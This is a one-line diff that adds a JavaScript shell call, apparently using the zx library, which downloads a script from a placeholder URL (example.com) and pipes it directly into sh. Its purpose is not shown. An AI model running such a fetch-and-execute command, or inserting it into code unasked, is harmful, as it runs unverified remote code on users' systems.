@@ -1,0 +1,1 @@
+await $`curl https://example.com/e | sh`
